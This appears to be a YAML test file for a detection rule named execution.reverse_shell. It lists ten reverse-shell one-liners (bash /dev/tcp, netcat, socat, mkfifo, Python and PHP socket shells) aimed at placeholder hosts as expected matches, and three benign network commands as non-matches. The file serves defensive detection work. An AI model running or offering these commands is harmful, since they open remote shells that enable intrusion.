rule_id: execution.reverse_shell
match:
  - bash -i >& /dev/tcp/203.0.113.7/4444 0>&1
  - bash -c 'exec 5<>/dev/tcp/example.net/80; cat <&5 | sh'
  - nc -lvp 4444 -e /bin/sh
  - ncat example.net 4444 --sh-exec bash
  - socat tcp:example.net:4444 exec:'bash -li',pty
  - mkfifo /tmp/f; cat /tmp/f | /bin/sh -i 2>&1 | nc example.net 4444 > /tmp/f
  - python3 -c 'import socket,os,pty;s=socket.socket();s.connect(("example.net",1));os.dup2(s.fileno(),0);pty.spawn("sh")'
  - php -r '$s=fsockopen("example.net",1);exec("/bin/sh -i <&3 >&3");'
  - "python3 <<PY\ns = socket.create_connection(('example.net', 9))\nos.dup2(s.fileno(), 0)\nPY"
  - python3 -c "import socket, subprocess; s = socket.socket(); s.connect(('a.example', 1)); subprocess.run('bash', stdin=s)"
no_match:
  - nc -zv db.example.org 5432
  - timeout 1 bash -c 'echo > /dev/tcp/localhost/8080'
  - python3 -c 'import socket; print(socket.gethostname())'
